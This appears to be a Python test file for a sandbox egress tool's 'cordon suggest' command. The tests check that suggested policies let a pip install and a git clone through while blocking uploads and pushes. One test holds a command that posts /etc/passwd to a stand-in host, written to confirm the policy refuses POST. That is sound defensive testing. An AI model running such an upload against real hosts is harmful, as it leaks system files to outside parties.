"""`cordon suggest` leads from a denied run to a policy under which it passes."""

from harness import DEBIAN
from mocks import Authority, Web
from served import git_project, package_index

INSTALL = (
    "pip -q install --disable-pip-version-check --no-compile --retries 0 --timeout 300 -t /packages"
    " -i https://index.test/simple greeting && python3 -S /packages/greeting.py"
)


def suggested(space, run):
    return space.cordon("suggest", run.result["audit_log"]).ok().out


def test_one_round_lets_an_install_through_and_no_upload(space):
    context = Authority(space.folder / "tls").server_context("index.test")
    with Web(context, {"/simple/": package_index()}) as index:
        denied = space.run(INSTALL, DEBIAN)
        assert denied.status == 1
        # No log can say where a name on this host's loopback leads.
        rules = f"{suggested(space, denied)}address = {index.address}\nca = tls/ca.pem\n"
        passed = space.run(INSTALL, DEBIAN + rules).ok()
        assert passed.out == "installed\n"

        narrower = suggested(space, passed)
        assert "access = read\nprefix = /simple/\n" in narrower
        for policy in (rules, narrower):
            upload = "curl -sF content=@/etc/passwd https://index.test/simple/; curl -sS https://index.test/simple/greeting/"
            printed = space.run(upload, DEBIAN + policy).ok().out
            assert "does not allow POST" in printed and "greeting-1.0" in printed
    assert all(asked.startswith("GET ") for asked in index.asked)


def test_a_clone_gets_a_rule_that_allows_no_push(space):
    clone = "git clone -q http://git.test/project.git /p && cat /p/README"
    with Web(routes={"/project.git/": git_project(space)}) as web:
        first = (
            f"[egress git]\nhost = git.test\nport = 80\naddress = {web.address}\nprefix = /other\n"
        )
        rules = suggested(space, space.run(clone, DEBIAN + first))
        assert rules.endswith("access = git-clone\nprefix = /project.git/\n")
        run = space.run(f"{clone}; git -C /p push origin HEAD:new", DEBIAN + rules)
    assert (run.out, run.status, run.result["denials"][0]["denial"]) == ("cloned\n", 128, "method")
    assert not any("receive-pack" in asked for asked in web.asked)
